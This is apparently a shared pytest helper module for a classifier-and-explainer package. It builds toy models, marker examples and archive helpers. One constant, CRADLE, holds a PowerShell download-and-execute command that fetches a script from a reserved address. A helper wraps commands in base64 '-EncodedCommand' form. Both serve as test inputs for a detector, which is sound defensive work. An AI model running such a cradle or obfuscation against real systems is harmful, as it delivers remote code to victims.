"""Small models, texts and processes that tests share. Every payload is harmless and every host reserved."""

import base64
import gzip
import io
import os
import zipfile
from pathlib import Path
from random import Random

import httpx
import pytest
import torch

from load_tests.processes import find_program
from whyflag.explain.explainer import Explainer
from whyflag.model.bundle import Bundle
from whyflag.model.embedding import UNKNOWN
from whyflag.model.engines import build_engine
from whyflag.model.feature_embedding import FeatureEmbedding
from whyflag.model.manifest import Convolution, Manifest, Thresholds, TokenizerRef
from whyflag.model.networks import build_network
from whyflag.text.examples import Example
from whyflag.text.tokenizers import TOKENIZERS

CRADLE = "Invoke-Expression (New-Object Net.WebClient).DownloadString('http://192.0.2.7/a.ps1')"
HARMLESS = "Get-ChildItem -Path $home -Filter *.log | Sort-Object Length | Select-Object -First 5"
ECHO_HI = "ZQBjAGgAbwAgAGgAaQA="
FILLER = [
    "river",
    "stone",
    "cloud",
    "paper",
    "window",
    "garden",
    "candle",
    "silver",
    "orange",
    "market",
    "winter",
    "bridge",
    "forest",
]
MARKER = "zebra"


def encoded_command(code):
    return "powershell -NoProfile -EncodedCommand " + base64.b64encode(code.encode("utf-16-le")).decode()


def gzipped(data):
    """With no timestamp, which would make a test's id differ between the workers that collect it."""
    return gzip.compress(data, mtime=0)


def marker_examples(count=200, seed=0):
    """Filler words. A text is positive exactly when it holds the marker."""
    random, examples = Random(seed), []
    for number in range(count):
        words = random.choices(FILLER, k=random.randint(8, 30))
        rationale = []
        if number % 2:
            place = random.randrange(len(words) + 1)
            start = sum(len(word) + 1 for word in words[:place])
            words.insert(place, MARKER)
            rationale = [(start, start + len(MARKER))]
        examples.append(
            Example(" ".join(words), "positive" if rationale else "negative", rationale=rationale)
        )
    return examples


def random_bundle(shape=None, labels=("negative", "positive"), surrogates=4, words=FILLER, size=8, seed=0):
    """An untrained bundle. Its weights can be set by hand."""
    shape, binary = shape or Convolution(filters=12, width=5), len(labels) == 2
    manifest = Manifest(
        name="toy",
        version="1",
        labels=list(labels),
        positive_label=labels[1] if binary else None,
        thresholds=Thresholds(positive=0.5) if binary else None,
        tokenizer=TokenizerRef(name="english", version=1),
        embedding_size=size,
        detector=shape,
        surrogates=[shape] * surrogates,
    )
    torch.manual_seed(seed)
    embedding = FeatureEmbedding([UNKNOWN, *words], size, TOKENIZERS["english", 1].features).requires_grad_(
        False
    )
    embedding.table.normal_()
    networks = [
        build_network(shape, size, len(labels)).eval().requires_grad_(False) for _ in range(surrogates + 1)
    ]
    return Bundle(manifest, TOKENIZERS["english", 1], embedding, networks[0], networks[1:])


def explainer_of(bundle, engine="auto"):
    return Explainer(bundle, build_engine(bundle, engine, "cpu"))


def filler(words, seed=0):
    return " ".join(Random(seed).choices(FILLER, k=words))


def assert_same_answer(first, second, tolerance=1e-3):
    assert (first.label, first.verdict, first.votes) == (second.label, second.verdict, second.votes)
    assert first.score == pytest.approx(second.score, abs=tolerance)
    for own, other in zip([first, *first.layers], [second, *second.layers], strict=True):
        spans, others = (sorted(each.spans, key=lambda span: span.start) for each in (own, other))
        assert [(span.start, span.end) for span in spans] == [(span.start, span.end) for span in others]
        for field in ("weight", "agreement"):
            expected = [getattr(span, field) for span in others]
            assert [getattr(span, field) for span in spans] == pytest.approx(expected, abs=tolerance)


def program(name):
    """The path of an outside program. Without it a test skips, except in CI, where it fails."""
    try:
        return find_program(name)
    except FileNotFoundError as error:
        missing = str(error)
    return _skip_except_in_ci(missing)


def shared_file(name):
    """The path of a file under ../shared. Without it a test skips, except in CI, where it fails."""
    path = Path(__file__).parents[2] / "shared" / name
    return path if path.exists() else _skip_except_in_ci(f"../shared/{name} is missing")


def _skip_except_in_ci(reason):
    return (pytest.fail if os.environ.get("CI") == "true" else pytest.skip)(reason)


def metric(client: httpx.Client, name):
    """The sum of the samples whose name and labels start so."""
    lines = client.get("/metrics").text.splitlines()
    return sum(float(line.rpartition(" ")[2]) for line in lines if line.startswith(name))


def zipped(members, method=zipfile.ZIP_DEFLATED):
    with zipfile.ZipFile(out := io.BytesIO(), "w", method) as archive:
        for name, content in members.items():
            archive.writestr(name, content)
    return out.getvalue()
